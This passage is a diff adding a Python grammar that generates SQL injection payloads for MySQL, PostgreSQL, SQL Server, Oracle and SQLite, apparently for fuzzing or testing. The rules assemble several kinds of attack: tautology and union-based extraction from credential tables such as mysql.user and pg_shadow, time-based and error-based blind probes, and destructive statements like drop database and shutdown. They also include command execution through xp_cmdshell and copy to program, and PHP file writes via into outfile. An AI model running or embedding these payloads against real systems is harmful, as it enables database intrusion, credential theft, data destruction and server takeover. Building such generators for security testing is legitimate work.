@@ -1,0 +1,100 @@
+"""SQL injection for MySQL, PostgreSQL, SQL Server, Oracle and SQLite."""
+
+RULES = {
+    "sqli": """
+        «sql_opening» «sql_attack»«sql_ending»¦«sql_opening» «sql_attack»«sql_ending»
+        «sql_opening» «sql_attack»¦«sql_string»«sql_attack»«sql_ending»¦«tautology»¦«tautology»
+        «sql_opening»;«space?»«statement»«sql_ending»¦«word»'«parens?»«sql_comment»
+        «lead?»'«concatenation»«subquery»«concatenation»'¦«sql_probe»
+    """,
+    "parens": ")¦)¦))",
+    "sql_string": """
+        «lead?»'¦«lead?»'¦«lead?»'¦«lead?»"¦«lead?»'«parens»¦«lead?»"«parens»¦«lead?»%'
+    """,
+    "sql_opening": "«sql_string»¦«sql_string»¦«number»¦-«number»¦«number»«parens»",
+    "sql_comment": "--¦--␣¦-- -¦#¦/*¦␣--¦;--¦␣#¦-- «letters»",
+    "sql_ending": """
+        «sql_comment»¦«sql_comment»¦«sql_comment»¦␣and '«lead»'='«lead»¦;¦␣limit 1«sql_comment»
+    """,
+    "concatenation": "||¦+¦-¦*",
+    "logic": "or¦or¦or¦and¦and¦and¦||¦&&¦xor¦or not¦and not",
+    "comparison": "=¦=¦=¦␣=␣¦>¦<¦<>¦!=¦>=¦␣like␣",
+    "tautology": """
+        «sql_string» «logic» '«lead»'«comparison»'«lead»
+        «sql_string» «logic» "«lead»"«comparison»"«lead»¦«sql_string»«logic»'«lead?»'='«lead?»
+        «thing»'«logic»'«lead»='«lead»¦«sql_string» «logic» ('«lead»')=('«lead»
+        «sql_string» «logic» «number»«sql_comment»¦«sql_string» «logic» true«sql_comment»
+        «sql_string» «logic» «identifier» like '%
+        «sql_opening» «logic» «number»«comparison»«number»
+    """,
+    "sql_attack": """
+        «logic» «condition»¦«logic» «condition»¦«logic» «condition»¦«logic» («condition»)
+        «union» «columns»«from?»¦«union» «columns»«from?»¦«union»(«columns»)¦«logic» «delay»
+        order by «number»¦group by «identifier» having «number»=«number»¦having «number»=«number»
+        waitfor delay '0:0:«number»'¦procedure analyse(«leak»,1)¦rlike «subquery»
+        «union» «columns» into outfile '/«word»/«word».php'
+    """,
+    "union": """
+        union select¦union select¦union select¦union all select¦union distinct select
+        /*!union*/ /*!select*/¦/*!«number»union*/ select¦union/*«word»*/select¦union#«word»↵select
+    """,
+    "columns": "«column»¦«column»,«column»¦«column», «columns»¦«column»,«columns»",
+    "column": "null¦null¦«number»¦«number»¦«identifier»¦«identifier»¦«sql_value»¦'«word»'¦*",
+    "from": "␣from «relation»¦␣from «relation» where «identifier»«comparison»«sql_literal»",
+    "relation": """
+        «identifier»¦«identifier»¦users¦information_schema.tables¦information_schema.columns¦dual
+        mysql.user¦sqlite_master¦pg_catalog.pg_tables¦pg_shadow¦sysobjects¦all_tables¦sys.databases
+    """,
+    "sql_literal": """
+        «number»¦'«word»'¦0x«hex»¦char(«number»,«number»)¦chr(«number»)||chr(«number»)
+    """,
+    "sql_value": """
+        @@version¦version()¦database()¦user()¦current_user¦sqlite_version()¦db_name()¦@@datadir
+        current_database()¦group_concat(«identifier»)
+        concat(«identifier»,«sql_literal»,«identifier»)¦load_file('/«word»/«word»')¦count(*)
+        table_name¦string_agg(«identifier»,',')¦md5(«number»)
+    """,
+    "subquery": """
+        (select «sql_value»«from?»)¦(select «identifier»«from» limit 1)¦(select «delay»)
+        (select top 1 «identifier»«from»)¦(select(«identifier»)from(«identifier»))
+        (select case when («number»=«number») then «column» else «column» end)
+    """,
+    "hidden": "«subquery»¦«sql_value»¦«identifier»",
+    "condition": """
+        «number»«comparison»«number»¦«number»«comparison»«number»¦'«lead»'«comparison»'«lead»'
+        «subquery»«comparison»«sql_literal»¦exists«subquery»¦«number» in «subquery»¦«leak»¦«leak»
+        ascii(«slicer»(«hidden»,«number»,1))«comparison»«number»
+        length(«hidden»)«comparison»«number»¦«slicer»(«hidden»,«number»,1)«comparison»'«letter»'
+        «number» between «number» and «number»¦if(«number»=«number»,«delay»,0)
+        «identifier» is not null¦«number»=«delay»¦«choice»
+    """,
+    "choice": """
+        iif(«number»=«number»,«column»,«column»)¦elt(«number»=«number»,«column»)
+        make_set(«number»=«number»,«column»)
+        (case when «condition» then «column» else «column» end)
+    """,
+    "slicer": "substring¦substr¦mid",
+    "delay": """
+        sleep(«number»)¦sleep(«number»)¦pg_sleep(«number»)¦benchmark(«number»,md5(1))
+        dbms_pipe.receive_message('«letter»',«number»)¦randomblob(«number»)
+    """,
+    "leak": """
+        extractvalue(1,concat(0x7e,«hidden»))¦updatexml(1,concat(0x7e,«hidden»),1)
+        1=convert(int,«hidden»)¦1=cast(«hidden» as int)¦exp(~«subquery»)¦gtid_subset(«hidden»,1)
+        utl_inaddr.get_host_name(«subquery»)¦json_keys(«subquery»)
+    """,
+    "statement": """
+        drop table «identifier»¦drop database «identifier»¦delete«from»¦truncate table «identifier»
+        update «identifier» set «identifier»=«sql_literal»¦select «delay»¦select «columns»«from»
+        insert into «identifier» values(«sql_literal»,«sql_literal»)¦shutdown
+        insert into «identifier»(«identifier»,«identifier») values («sql_literal»,«sql_literal»)
+        exec xp_cmdshell '«word»'¦exec master..xp_dirtree '//«host»/«letter»'¦exec(@«letter»)
+        declare @«letter» varchar(«number»)¦copy «identifier» to program '«word»'
+        waitfor delay '0:0:«number»'¦attach database '«word».php' as «word»
+        create user «word» identified by '«word»'¦alter table «identifier» drop column «word»
+    """,
+    "sql_probe": """
+        «subquery»¦«delay»#¦if(now()=sysdate(),«delay»,0)¦«number»-«subquery»¦«leak»
+        «number»,«choice»
+    """,
+}
